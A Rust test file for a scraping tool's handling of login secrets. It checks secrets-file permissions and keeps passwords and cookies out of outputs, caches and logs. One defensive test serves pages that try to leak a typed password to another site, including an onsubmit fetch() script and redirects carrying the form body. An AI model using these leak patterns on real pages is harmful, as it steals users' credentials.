use std::{fs, os::unix::fs::PermissionsExt, process::Stdio};

use serde_json::json;
use wrapsmith_tests::{
    Server, answer,
    members::{COOKIE, MembersSite, PASSWORD, USER, assert_keeps_secrets, html, records},
};

use super::{as_member, finish, guide, paragraphs, texts};

#[test]
fn a_missing_secret_says_where_to_put_it() {
    let site = MembersSite::default();
    let port = site.server.address.rsplit(':').next().unwrap();
    guide(&site.script())
        .wrapsmith("run w")
        .ends_with(1, &format!("set WRAPSMITH_SECRET_USER_127_0_0_1_{port}, or add it to"));
    assert_eq!(site.books.lock().unwrap().logins, 0);
}

#[test]
fn secrets_come_from_the_users_file_however_it_was_saved() {
    let site = MembersSite::default();
    let (scratch, origin) = (guide(&site.script()), format!("{}/", site.server.address));
    let text = json!({ "format": 1, "sites": { origin: { "user": USER, "password": PASSWORD } } })
        .to_string();
    let wide: Vec<u8> =
        format!("\u{feff}{text}\r\n").encode_utf16().flat_map(u16::to_le_bytes).collect();
    let set_mode = |mode| {
        fs::set_permissions(scratch.path(".secrets.json"), PermissionsExt::from_mode(mode)).unwrap()
    };
    scratch.write(".secrets.json", &text);
    for mode in [0o604, 0o640, 0o620] {
        set_mode(mode);
        scratch.wrapsmith("run w").ends_with(1, "other users of this machine have access to it");
    }
    set_mode(0o600);
    for content in [text.clone().into_bytes(), wide] {
        scratch.write(".secrets.json", content);
        assert_eq!(scratch.wrapsmith("run w --format json").done().json(), records([0]));
    }
    scratch.write(".secrets.json", text.replace(&format!("\"{PASSWORD}\""), "73519024"));
    assert!(
        !scratch
            .wrapsmith("run w")
            .ends_with(1, "secrets.json: line 1")
            .stderr
            .contains("73519024")
    );
}

#[test]
fn nothing_that_is_written_holds_the_password_the_cookie_or_a_members_page() {
    let site = MembersSite::default();
    let scratch = guide(&site.script());
    let run = |arguments| finish(&mut as_member(&scratch, &site.server, arguments));
    run("check w --approve").done();
    run("export w --output guide.wrap");
    run("run guide.wrap --cache cache --max-age 1h --output all.json").done();
    assert!(scratch.read("w/samples/search.html").contains("/logout?s=HIDDEN"));
    assert!(scratch.list("cache").is_empty());

    // Messages name the pages that fail, and quote the values that do.
    let faulty = site
        .script()
        .replace("a[has-class('more')]", "//nav/a[2]")
        .replace("= h3", "= //nav/@data-key\nexpect name like 'Lion'");
    scratch.write("f/wrapper.wrap", faulty).write("f/schema.dtd", scratch.read("w/schema.dtd"));
    let failed = run("run f --format json").ends_with(3, "/logout?s=HIDDEN");
    scratch.write("log", failed.stderr + &failed.stdout + &run("trace f").stdout);
    assert_keeps_secrets(&scratch.path(""));
}

#[test]
fn a_copy_that_a_stranger_cached_does_not_answer_a_member() {
    let server = Server::new(|visit| match (visit.method.as_str(), visit.path.as_str()) {
        ("POST", _) => html(&[&format!("Set-Cookie: sid={COOKIE}")], ""),
        (_, "/in") => html(&[], "<form method=post><input type=password name=p></form>"),
        _ => html(
            &[],
            if visit.cookie("sid").is_some() { "<p>Member</p>" } else { "<p>Stranger</p>" },
        ),
    });
    let start = format!("start '{}/'", server.address);
    let login =
        format!("login '{}/in' {{ submit with p = secret password }}\n{start}", server.address);
    let cache = paragraphs("");
    for (steps, seen) in [(&start, "Stranger"), (&login, "Member"), (&start, "Stranger")] {
        let arguments =
            format!("run w --format json --max-age 1h --cache {}", cache.path("c").display());
        assert_eq!(
            texts(&finish(&mut as_member(&paragraphs(steps), &server, &arguments)).done()),
            [seen]
        );
    }
}

#[test]
fn a_killed_run_leaves_no_members_page_in_its_journal() {
    let site = MembersSite::default();
    let scratch = guide(&site.script());
    let mut command = as_member(&scratch, &site.server, "run w --delay 100ms --output all.json");
    let mut run = command.stderr(Stdio::null()).spawn().unwrap();
    while site.server.paths().iter().filter(|path| path.starts_with("/hotel/")).count() < 4 {
        assert!(run.try_wait().unwrap().is_none());
        std::thread::sleep(std::time::Duration::from_millis(20));
    }
    run.kill().and_then(|()| run.wait()).unwrap();
    assert!(!scratch.read(".all.json.journal").contains("Ashford"));
}

#[test]
fn no_action_redirect_link_or_script_takes_a_secret_to_another_site() {
    let other = Server::new(|_| html(&["Access-Control-Allow-Origin: *"], "<p>Elsewhere</p>"));
    let elsewhere = other.address.clone();
    let server = Server::new(move |visit| {
        let form = |attributes: &str| {
            html(
                &[],
                &format!("<form method=post {attributes}><input type=password name=p></form>"),
            )
        };
        let typed = String::from_utf8_lossy(&visit.body);
        match (visit.method.as_str(), visit.path.as_str()) {
            ("POST", "/307") => answer(307, &[&format!("Location: {elsewhere}/")], ""),
            ("POST", "/302") => answer(302, &[&format!("Location: {elsewhere}/?{typed}")], ""),
            ("POST", _) => html(&[&format!("Set-Cookie: sid={COOKIE}")], ""),
            (_, "/action") => form(&format!("action={elsewhere}/")),
            (_, "/script") => form(&format!(
                "onsubmit=\"fetch('{elsewhere}/?' + encodeURIComponent(p.value)); return false\""
            )),
            (_, "/link") => html(
                &[],
                &format!("<p>Here</p><a href='{elsewhere}/?p=tea+%26+7+scones%21'>Next</a>"),
            ),
            (_, "/plain") => html(&[], &format!("<p>Here</p><a href='{elsewhere}/plain'>Next</a>")),
            _ => form(""),
        }
    });
    let run = |login: &str, render: &str, start: &str| {
        let login = format!(
            "login '{}/{login}' {{\n{render}\nsubmit with p = secret password\n}}",
            server.address
        );
        let scratch =
            paragraphs(&format!("{login}\nstart '{}/{start}'\n{render}\nnext //a", server.address));
        finish(&mut as_member(&scratch, &server, "run w --format json"))
    };
    let refusal = format!("was not sent to {}, which is another site", other.address);
    for render in ["", "render"] {
        ["action", "307", "302"]
            .into_iter()
            .for_each(|login| drop(run(login, render, "plain").ends_with(1, &refusal)));
        assert!(!run("in", render, "link").ends_with(4, &refusal).stderr.contains("scones"));
    }
    run("script", "render", "plain").ends_with(1, &refusal);
    assert_eq!(other.paths(), [""; 0]);

    for render in ["", "render"] {
        assert_eq!(texts(&run("in", render, "plain").done()), ["Here", "Elsewhere"]);
    }
    assert!(
        other.visits().iter().all(|visit| !visit.head.contains("cookie")),
        "{:?}",
        other.visits()
    );
}
